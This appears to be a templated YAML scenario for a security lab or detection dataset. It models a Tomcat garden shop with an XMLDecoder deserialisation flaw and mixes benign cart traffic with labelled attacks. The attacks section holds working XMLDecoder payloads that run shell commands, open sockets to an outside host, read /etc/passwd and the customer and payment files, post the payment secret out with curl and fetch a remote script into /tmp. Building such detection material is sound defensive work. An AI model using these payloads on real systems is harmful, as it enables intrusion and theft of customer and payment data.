title: A garden shop that restores saved carts with XMLDecoder
weakness: deserialisation of untrusted data
cwe: 502
closed_by: The shop picks the item names out of a saved cart, and builds no object that it names.
split: train
values:
  root: "/srv/@{pick('shop', 'nursery', 'storefront')}"
  data: "/var/opt/@{pick('shop', 'commerce', 'till')}"
  basket: "@{pick('cart', 'basket', 'bag')}"
  restore: "@{pick('restore', 'resume', 'load')}"
  products: "@[ for each in ('trowel', 'fern', 'compost', 'hose', 'tulip') ]@{each}-@{number(100, 999)} @[ endfor ]"
  keeper: "@{person()}"
  customers: "@{data}/@{pick('customers', 'members', 'loyalty')}.tsv"
  customer: "@{person()}@@{word()}.example"
  payment_file: "/etc/@{word()}/@{pick('payments', 'checkout', 'acquirer')}.conf"
  secret: "merchant_@{hex(16)}"
  tool: "@{word()}.sh"
hosts:
  shop:
    accounts: ["@{keeper}"]
    copies: {app: "@{root}/WEB-INF/src/shop"}
    files:
      "@{root}/index.html": "<h1>@{organisation} garden shop</h1>\n"
      "@{root}/offers.json": '{"bulbs": @{number(5, 30)}, "tools": @{number(5, 30)}}'
      "@{customers}": "@{customer}\t@{number(1, 90)} @{word()} road\n"
      "@{payment_file}": "api_secret=@{secret}\n"
      "@{data}/parcel.txt": "from=orders@@{organisation}.example&kg=2"
    setup: |
      install -d -o tomcat @{data}/carts @{data}/photos @{data}/care
      @[ for each in products.split() ]
      printf '@{each}\t@{number(0, 80)}\taisle:@{number(1, 9)}:@{word()}\n' >>@{data}/stock.tsv
      echo 'The secret: keep from frost. batch=lot_@{hex(12)} help@@{organisation}.example' >@{data}/care/@{each}.txt
      @[ endfor ]
    services:
      http: {server: tomcat, settings: {root: "@{root}"}}
  carrier:
    network: outside
    traced: false
    files: {/srv/files/photo.svg: "<svg><circle r=\"@{number(5, 50)}\"/></svg>\n"}
    services:
      http: {server: partner}
  remote:
    network: outside
    traced: false
    files: {"/srv/files/@{tool}": "#!/bin/sh\nid\n"}
    services:
      http: {server: partner}
housekeeping: ["@{root}/index.html", "@{root}/offers.json"]
attack_count: 88
pace_ms: 36

ordinary:
  browse:
    run: curl -f @{shop.http.url}/@{pick('', 'offers.json')}?utm=@{word()}@{number(1, 999)}
  sold_out_page:
    weight: 0.3
    run: curl @{shop.http.url}/plants/@{word()}-@{number(100, 999)}.html
  restore_cart:
    vary:
      step: "@{restore}"
      xml: >-
        <java><object class="shop.Cart">@[ for each in range(number(1, 3)) ]<void method="add"><string>@{pick(products.split())} x@{number(1, 12)}</string></void>@[ endfor ]</object></java>
    run: &post >-
      curl @{shop.http.url}/@{basket}/@{step} -H 'Content-Type: text/xml' --data-binary @{xml | quote}
  restore_gift_cart:
    look_alike: true
    weight: 1.5
    vary:
      step: "@{restore}"
      xml: &gift >-
        <java><object class="shop.Cart"><void method="add"><string>@{pick(products.split())}</string></void><void method="add"><string>@{pick('crushed shell mulch, 5 l', 'hose socket 3/4 in.; close fit', 'nail file and rasp (exec. gift set)', 'card: read this, then sleep well', 'leaf curl spray / start pack')}</string></void></object></java>
    run: *post
  keep_cart:
    look_alike: true
    vary: {step: keep, xml: *gift}
    run: *post
  check_stock:
    look_alike: true
    vary: {step: stock}
    run: &product curl -f '@{shop.http.url}/@{basket}/@{step}?sku=@{pick(products.split())}'
  refresh_photo: {look_alike: true, weight: 0.6, vary: {step: photo}, run: *product}
  delivery_quote: {look_alike: true, weight: 0.7, vary: {step: quote}, run: *product}
  care_leaflet: {look_alike: true, vary: {step: care}, run: *product}
  pickup_point: {look_alike: true, weight: 0.7, vary: {step: pickup}, run: *product}
  withdrawn_leaflet:
    look_alike: true
    weight: 0.3
    run: curl '@{shop.http.url}/@{basket}/care?sku=@{pick('rake', 'ivy', 'crocus')}-@{number(100, 999)}'

attacks:
  scan_invokers:
    summary: Asks for well-known endpoints that take serialised Java objects.
    tactic: reconnaissance
    technique: T1595.002
    vary: {path: "@{pick('invoker/JMXInvokerServlet', 'invoker/EJBInvokerServlet', 'jmx-console/HtmlAdaptor', 'web-console/Invoker')}"}
    run: curl @{shop.http.url}/@{path}
    sign: "/@{path}"
  pause_blind:
    summary: Has the decoder start a short sleep, to learn whether it builds any object.
    tactic: initial_access
    technique: T1190
    vary:
      step: "@{restore}"
      command: "sleep 0.0@{number(11, 39)}"
      # With no object to return, the shop answers with an error after the work is done.
      ending: &ending "@{pick('', '<object class=\"shop.Cart\"/>', '<object class=\"shop.Cart\"/>')}"
      xml: &quietly >-
        <java><void class="shop.Shell"><void method="exec"><string>@{command}</string></void></void>@{ending}</java>
    run: *post
    sign: &exec '"exec"><string>@{command}'
    operation: &started {relation: PROCESS_EXEC, shows: [bin/sh, "@{command}"]}
  open_socket:
    summary: Has the decoder open a bare connection to a host outside.
    tactic: command_and_control
    technique: T1095
    vary:
      step: "@{restore}"
      ending: *ending
      xml: >-
        <java><void class="java.net.Socket"><string>@{remote.address}</string><int>@{remote.http.port}</int><void method="close"/></void>@{ending}</java>
    run: *post
    sign: 'class="java.net.Socket"'
    operation: {relation: NET_CONNECT, shows: ["@{remote.address}:@{remote.http.port}"]}
  open_unseen:
    summary: Has the decoder open a sensitive file, and gets nothing of it back.
    tactic: discovery
    technique: T1083
    vary:
      step: "@{restore}"
      file: "@{pick('/etc/passwd', '/etc/group', payment_file, customers)}"
      xml: >-
        <java><void class="java.io.@{pick('FileReader', 'FileInputStream')}"><string>@{file}</string><void method="close"/></void><object class="shop.Cart"/></java>
    run: *post
    sign: "<string>@{file}</string>"
    operation: &opened {relation: FILE_OPEN, shows: ["file:@{file}"]}
  list_groups:
    summary: Restores the shop's shell helper in place of a cart, and gets the local groups back.
    tactic: discovery
    technique: T1069.001
    after: [pause_blind]
    vary:
      step: "@{restore}"
      command: "@{pick('getent group', 'cat /etc/group', 'sort /etc/group')}"
      xml: >-
        <java><object class="shop.Shell"><void method="exec"><string>@{command}</string></void></object></java>
    run: *post
    sign: *exec
    operation: *started
    consequence: {relation: NET_SEND, shows: ["www-data:x:33:"]}
  read_customers:
    summary: Restores the shop's file helper in place of a cart, and gets the customer list back.
    tactic: collection
    technique: T1005
    after: [open_unseen]
    vary:
      step: "@{restore}"
      file: "@{customers}"
      xml: >-
        <java@{pick('', ' version="17"', ' version="1.8"')}><object class="shop.TextFile"><string>@{file}</string><void method="read"/></object></java>
    run: *post
    sign: "<string>@{file}</string>"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{customer}"]}
  send_secret:
    summary: Posts the payment settings to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [open_socket, pause_blind]
    vary:
      step: "@{restore}"
      command: "curl -sd @@{payment_file} @{remote.http.url}/@{word()}"
      ending: *ending
      xml: *quietly
    run: *post
    sign: *exec
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{secret}"]}
  fetch_script:
    summary: Downloads a script from a host outside into a temporary folder.
    tactic: command_and_control
    technique: T1105
    after: [open_socket, pause_blind]
    vary:
      step: "@{restore}"
      file: "@{pick('/tmp', '/var/tmp', '/dev/shm')}/@{word()}@{number(1, 99)}.sh"
      command: "curl -so @{file} @{remote.http.url}/@{tool}"
      ending: *ending
      xml: *quietly
    run: *post
    sign: *exec
    operation: *started
    consequence: {relation: FILE_WRITE, shows: ["@{file}"]}
